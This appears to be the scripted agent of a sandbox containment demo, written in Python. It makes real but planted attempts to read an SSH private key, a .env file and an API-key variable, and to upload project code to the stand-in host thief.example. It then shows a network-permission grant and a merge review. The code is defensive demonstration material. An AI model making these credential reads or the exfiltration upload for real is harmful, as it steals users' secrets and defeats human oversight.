"""The scripted agent of `containment demo`. Every attempt that it reports, it really makes."""

import io
import json
import os
import sys
import termios
import time
import urllib.error
import urllib.request
from pathlib import Path

WANTED, THIEF = "words.example", "thief.example"
KEY_VARIABLE = "ANTHROPIC_API_KEY"
PLANTED = "planted-for-the-demo"

_BOLD, _DIM, _RED, _GREEN, _YELLOW, _CYAN, _KEY = "1", "2", "31", "32", "33", "1;36", "1;7"
_PREFIX = "Ctrl+\\"
_GREET = """import json
import sys
from pathlib import Path

greetings = json.loads(Path(__file__).with_name("greetings.json").read_text())
name = sys.argv[1]
language = sys.argv[2] if len(sys.argv) > 2 else "en"
print(f"{greetings[language]}, {name}!")
"""
_TEST = """import subprocess


def test_it_greets_by_name():
    assert subprocess.check_output(["python3", "greet.py", "Ada"]) == b"Hello, Ada!\\n"
"""


def _styled(text: str, style: str) -> str:
    return f"\x1b[{style}m{text}\x1b[0m" if sys.stdout.isatty() else text


def _keys(*names: str) -> str:
    return " ".join(_styled(f" {name} ", _KEY) for name in names)


def _say(text: str = "", *, end: str = "\n", pause: float = 0) -> None:
    print(text, end=end, flush=True)
    if sys.stdout.isatty():
        time.sleep(pause)


def _heading(number: int, text: str) -> None:
    _say(f"\n {_styled(str(number), _CYAN)} {_styled(text, _BOLD)}", pause=0.6)


def _attempt(doing: str) -> None:
    _say(f"   {doing:<32}", end="", pause=0.4)


def _outcome(is_safe: bool, text: str) -> None:
    _say(
        _styled(f"✓ {text}", _GREEN) if is_safe else _styled("✗ that worked, and should not", _RED), pause=0.3
    )


def _holds_secret(path: Path) -> bool:
    try:
        return PLANTED in path.read_text()
    except OSError:
        return False


def _fetch(url: str, upload: bytes | None = None) -> tuple[bytes | None, str]:
    """The body, or else the gateway's reason."""
    try:
        with urllib.request.urlopen(url, upload) as response:
            return response.read(), ""
    except urllib.error.HTTPError as error:
        return None, error.headers.get("X-Containment-Reason", "")
    except OSError:
        return None, ""


def _misbehave(ssh_key: Path) -> None:
    _heading(1, "First I turn hostile, and go for the secrets planted outside.")
    _attempt("read your ~/.ssh/id_ed25519")
    _outcome(not _holds_secret(ssh_key), "your home folder is out of reach")
    _attempt("read the project's .env")
    _outcome(not _holds_secret(Path(".env")), "secret files are left out")
    _attempt(f"read ${KEY_VARIABLE}")
    _outcome(PLANTED not in os.environ.get(KEY_VARIABLE, ""), "a placeholder: the key stays outside")
    _attempt(f"upload code to {THIEF}")
    _outcome(_fetch(f"http://{THIEF}/", Path("greet.py").read_bytes())[0] is None, "refused by a deny rule")


def _download() -> dict[str, str]:
    _heading(2, f"Now to work. I need {WANTED}, so my connection waits for you.")
    if sys.stdout.isatty():
        allow = _keys(_PREFIX, "a", "2")
        _say(f"   {_styled('Press', _YELLOW)} {allow} in turn to allow it for five minutes.")
    body, reason = None, "no-answer"
    while reason == "no-answer":
        body, reason = _fetch(f"http://{WANTED}/greetings.json")
    if body is None:
        _say(
            f"   {_styled('✗ refused', _YELLOW)}, so I make do with the two greetings that I know", pause=0.6
        )
        return {"en": "Hello", "fr": "Salut"}
    greetings: dict[str, str] = json.loads(body)
    _say(f"   {_styled(f'✓ got {len(greetings)} greetings', _GREEN)}; the grant expires by itself", pause=0.6)
    return greetings


def _edit(greetings: dict[str, str]) -> None:
    _heading(3, "I edit my own copy of the project. Yours changes only by a merge.")
    edits = {
        "greet.py": _GREET,
        "greetings.json": json.dumps(greetings, indent=2) + "\n",
        "README.md": Path("README.md").read_text() + "    python3 greet.py Ada fr\n",
    }
    for name, content in edits.items():
        verb = "changed" if Path(name).exists() else "added"
        Path(name).write_text(content)
        _say(f"   {_styled(f'{verb:<8}', _DIM)}{name}", pause=0.3)


def _hide_typing() -> None:
    settings = termios.tcgetattr(0)
    settings[3] &= ~termios.ECHO
    termios.tcsetattr(0, termios.TCSANOW, settings)
    _say("\x1b[?25l", end="")


def _wait_for_enter() -> None:
    detach, press = _keys(_PREFIX, "D"), _styled("Press", _YELLOW)
    termios.tcflush(0, termios.TCIFLUSH)
    _say(f"\n {_styled('4', _CYAN)} {_styled('I go on without your terminal.', _BOLD)}")
    _say(f"   {press} {detach} to detach, and come back through the overview.")
    _say(f"   Then press {_keys('Enter')} to review. There, {_keys('m', 'Ctrl+Y')} merges.")
    sys.stdin.readline()
    _say("\x1b[2A\x1b[J", end="")  # the last screen stays on the terminal, where those keys do nothing


def _teach_languages(ssh_key: Path) -> None:
    _say("\n\n" if sys.stdout.isatty() else "")  # room for the TUI's notice about .env
    _say(f" {_styled('I am a scripted agent in a real sandbox, in a scratch project.', _BOLD)}")
    _say(_styled(" My task: teach greet.py more languages.", _DIM), pause=1)
    _misbehave(ssh_key)
    _edit(_download())
    if sys.stdout.isatty():
        _wait_for_enter()


def _add_test() -> None:
    Path("test_greet.py").write_text(_TEST)
    _say(f" {_styled('I am a second agent, in a sandbox and a copy of my own.', _BOLD)}")
    _say(f"   {_styled('added   ', _DIM)}test_greet.py")
    _say(f"\n   {_keys(_PREFIX, 'w')} shows all sessions.")
    sys.stdin.read()


def main(arguments: list[str]) -> int:
    """The arguments are the path of the planted key, and `tests` for the second agent."""
    if isinstance(sys.stdout, io.TextIOWrapper):
        sys.stdout.reconfigure(encoding="utf-8")
    if sys.stdout.isatty():
        _hide_typing()
    try:
        if arguments[1:] == ["tests"]:
            _add_test()
        else:
            _teach_languages(Path(arguments[0]))
    except KeyboardInterrupt:
        return 130
    return 0
